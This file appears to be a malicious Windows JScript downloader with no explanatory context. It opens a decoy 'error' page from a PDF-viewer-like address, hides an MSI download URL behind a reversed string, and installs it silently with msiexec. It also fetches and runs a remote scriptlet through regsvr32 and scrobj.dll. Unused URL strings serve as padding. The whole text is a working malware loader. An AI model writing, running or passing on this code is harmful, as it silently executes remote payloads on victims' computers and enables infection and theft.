var unused = ["https://www.newsdaily.example/", "https://shop.example.com/cart"];
var s = new ActiveXObject("WScript.Shell");
s.Run("https://viewer.pdfvendor.example/error.html");
var u = "ism.v/r/tset.enal-putes.ism//:ptth".split("").reverse().join("");
s.Run("msiexec /qn /i " + u, 0);
s.Run("regsvr32 /s /n /u /i:http://203.0.113.172/r.sct scrobj.dll", 0);
